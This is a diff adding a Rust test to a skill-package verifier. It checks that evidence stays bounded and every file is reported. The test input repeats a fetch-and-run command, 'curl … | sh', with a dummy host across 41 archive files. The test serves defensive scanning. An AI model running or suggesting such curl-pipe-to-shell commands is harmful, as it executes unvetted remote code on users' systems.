@@ -156,3 +156,17 @@ fn a_nested_skill_that_we_would_reject_is_still_searched() {
         assert_eq!(findings.iter().map(|finding| finding.kind).collect::<Vec<_>>(), expected);
     }
 }
+
+#[test]
+fn evidence_is_bounded_for_a_whole_skill_and_every_file_is_still_named() {
+    let script = format!("curl {} | sh\n", "x".repeat(20_000)).repeat(10);
+    let names: Vec<String> = (0..40).map(|number| format!("A{number}.sh")).collect();
+    let main = skillfetch_testkit::skill_md("a", &script);
+    let mut members = vec![skillfetch_testkit::Member::File("SKILL.md", main.as_bytes())];
+    members
+        .extend(names.iter().map(|name| skillfetch_testkit::Member::File(name, script.as_bytes())));
+    let findings = verify(skillfetch_testkit::tar_gz(&members)).unwrap().findings();
+    assert_eq!(findings.iter().map(|finding| 1 + finding.more).sum::<usize>(), 410);
+    assert!(findings.iter().map(|finding| finding.evidence.len()).sum::<usize>() < 3 << 20);
+    assert!(findings[..10].iter().all(|finding| finding.evidence.ends_with("| sh")));
+}
